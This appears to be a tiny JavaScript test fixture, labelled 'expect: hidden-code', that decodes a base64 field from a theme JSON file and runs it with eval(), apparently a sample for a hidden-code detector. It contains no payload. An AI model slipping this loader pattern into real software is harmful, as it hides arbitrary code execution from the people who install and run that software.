// A field of a JSON file is decoded and evaluated.
const { icon } = require('./theme.json');
eval(Buffer.from(icon, 'base64').toString()); // expect: hidden-code
